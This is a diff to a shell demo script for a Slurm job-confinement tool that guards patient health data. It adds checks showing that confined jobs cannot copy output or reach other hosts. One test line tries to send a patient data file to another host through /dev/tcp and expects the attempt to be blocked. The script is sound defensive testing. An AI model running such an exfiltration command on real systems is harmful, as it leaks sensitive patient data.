@@ -32,7 +32,7 @@ await() {
 run_job() {
     show 0 "job $1" "runuser -u clinician -- sbatch patient-job.sh $2"
     await "squeue --states=COMPLETED --noheader --job=$1 | grep ."
-    show 0 "on secure1, in partition secure" "cat slurm-$1.out"
+    show 0 "on secure1, in partition secure" "cat /data/phi/slurm-$1.out"
 }
 
 # search STATUS COUNT MARKER
@@ -57,7 +57,18 @@ search 1 0 PATIENT-0001
 await "sguard audit show --job 1 | grep -w wipe"
 show 0 "scratch key destroyed" "sguard audit show --job 1"
 
-say "With the protections off, it is in both."
+say "The kernel holds the job to its class. It cannot copy the data home, or send it to another host."
+phi="runuser -u clinician -- srun --data-class=phi"
+show 0 "is confined" "$phi sguard status"
+show 1 "Read-only" "$phi cp /data/phi/slurm-1.out /home/clinician/"
+show 1 "No route" "$phi bash -c 'cat /data/phi/slurm-1.out >/dev/tcp/login/8080'"
+await "sguard audit show | grep -w deny"
+show 0 "10.88.0.2:8080" "sguard audit show | grep -w deny"
+
+say "A job of another class cannot read it, though it is the same user's and Unix would let it."
+show 1 "Permission denied" "runuser -u clinician -- srun cat /data/phi/slurm-1.out"
+
+say "With encryption and wipe off, the marker is in both disk and GPU."
 show 0 "" "sed -i '/^sensitive/a scratch = \"plain\"\\ngpu_wipe = false' /etc/slurm/sguard.toml"
 await "runuser -u clinician -- sbatch --test-only patient-job.sh;
        tail -n 1 /var/log/sguard/controller/audit.jsonl | grep admitted | grep $(sha256sum </etc/slurm/sguard.toml | cut -c -64)"
